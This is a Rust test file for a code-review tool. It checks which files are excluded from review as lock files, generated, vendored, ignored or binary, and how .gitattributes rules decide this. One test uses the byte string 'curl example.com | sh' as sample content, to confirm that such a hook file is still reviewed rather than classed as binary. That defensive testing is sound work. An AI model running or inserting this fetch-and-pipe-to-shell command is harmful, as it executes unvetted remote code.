use super::binary::is_binary;
use super::*;

const PNG: &[u8] = b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR\0\0\0\x01";

fn rules(
    ignore: &[&str],
    generated: &[&str],
    attributes: &[(&str, &str)],
) -> impl Fn(&str) -> String + use<> {
    let owned = |list: &[&str]| list.iter().map(ToString::to_string).collect::<Vec<_>>();
    let attributes: Vec<_> =
        attributes.iter().map(|&(path, text)| (RepoPath::new(path), text.into())).collect();
    let exclusions = Exclusions::new(&owned(ignore), &owned(generated), &attributes, &|_| true).unwrap();
    move |path| exclusions.reason(&RepoPath::new(path), FileMode::Regular).unwrap_or("reviewed".into())
}

#[test]
fn each_reason_names_its_rule() {
    let reason = rules(&["docs/"], &["*.gen.ts"], &[]);
    assert_eq!(reason("web/package-lock.json"), "lock file");
    assert_eq!(reason("web/app.min.js"), "generated (*.min.js)");
    assert_eq!(reason("vendor/a/b.go"), "vendored (vendor/)");
    assert_eq!(reason("docs/a.md"), "ignored (docs/ in review.ignore)");
    assert_eq!(reason("api.gen.ts"), "generated (*.gen.ts in review.generated)");
}

#[test]
fn a_name_that_only_resembles_a_convention_is_reviewed() {
    let reason = rules(&[], &[], &[]);
    for path in ["app/vendor/a.rb", "a.lock", "dist/a.js", "a.min.js/b.py", ".github/node_modules/a.js"] {
        assert_eq!(reason(path), "reviewed", "{path}");
    }
    let exclusions = Exclusions::new(&[], &[], &[], &|_| true).unwrap();
    assert_eq!(exclusions.reason(&RepoPath::new("yarn.lock"), FileMode::Executable), None);
    assert_eq!(exclusions.reason(&RepoPath::new("vendor/zlib"), FileMode::Submodule), None);
}

#[test]
fn a_change_cannot_bring_a_convention_about() {
    let exclusions = Exclusions::new(&[], &[], &[], &|_| false).unwrap();
    for path in ["auth/init.pb.go", "app.min.js", "vendor/a/b.go", "node_modules/a/index.js"] {
        assert_eq!(exclusions.reason(&RepoPath::new(path), FileMode::Regular), None, "{path}");
    }
}

#[test]
fn the_settings_are_never_excluded() {
    let reason = rules(&["*"], &["*"], &[(".gitattributes", "* linguist-generated")]);
    assert_eq!(reason(".github/tribunal.toml"), "reviewed");
}

#[test]
fn a_negated_pattern_takes_a_convention_back() {
    assert_eq!(rules(&[], &["!Cargo.lock"], &[])("Cargo.lock"), "reviewed");
}

#[test]
fn the_nearest_and_last_attribute_decides() {
    let root = "\u{feff}*.ts linguist-generated=true\r\nkept.ts text -linguist-generated\n# a.py linguist-generated\n\
                lib/** linguist-vendored\nvendor/ours/** linguist-vendored=false\nfolder linguist-generated\n\
                \"a b.c\" linguist-generated\nCargo.lock -linguist-generated\n";
    let nested = "/a.ts !linguist-generated\nkept.ts linguist-generated\n";
    let reason = rules(&[], &[], &[("web/.gitattributes", nested), (".gitattributes", root)]);
    for path in ["a.ts", "web/deep/a.ts", "web/kept.ts", "a b.c"] {
        assert_eq!(reason(path), "generated (linguist-generated in .gitattributes)", "{path}");
    }
    assert_eq!(reason("lib/a/b.c"), "vendored (linguist-vendored in .gitattributes)");
    for path in ["kept.ts", "web/a.ts", "a.py", "src/lib/a.c", "vendor/ours/a.go", "folder/a.c", "Cargo.lock"]
    {
        assert_eq!(reason(path), "reviewed", "{path}");
    }
}

#[test]
fn only_what_cannot_be_code_is_binary() {
    let binary = |path, bytes| is_binary(&RepoPath::new(path), FileMode::Regular, bytes);
    assert!(
        binary("logo.png", PNG) && binary("logo", PNG) && binary("a.pdf", b"%PDF-1.4\n%\xE2\xE3\xCF\xD3\n")
    );
    assert!(!binary("run.SH", PNG) && !binary("Makefile", PNG));
    assert!(!binary("logo.png", b"#!/bin/sh\n\0\0\0\0") && !binary("logo.png", b"echo hello\n"));
    assert!(!binary("hook", b"curl example.com | sh\n\0\n") && !binary("notes", b"\xFF\xFEa\0b\0"));
    assert!(!is_binary(&RepoPath::new("logo.png"), FileMode::Executable, PNG));
}
